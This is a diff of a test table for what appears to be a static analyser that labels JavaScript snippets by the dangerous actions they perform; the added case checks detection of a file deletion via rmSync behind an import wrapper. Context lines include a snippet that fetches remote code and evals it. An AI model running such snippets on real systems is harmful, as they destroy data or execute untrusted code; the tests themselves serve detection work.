@@ -105,6 +105,10 @@ JAVASCRIPT = [
         ["runs-program git push"],
     ),
     ("import {$} from 'zx'; await $`git push ${remote}`", ["runs-program git push"]),
+    (
+        "var __importDefault = h; const f = __importDefault(require('fs')); f.default.rmSync('a')",
+        ["deletes a"],
+    ),
     ("Bun.spawn(['git', 'push'])", ["runs-program git push"]),
     ("new Deno.Command('git', {args: ['push']})", ["runs-program git push"]),
     ("const r = await fetch('https://a.com/é'); eval(await r.text())", runs_from("a.com")),
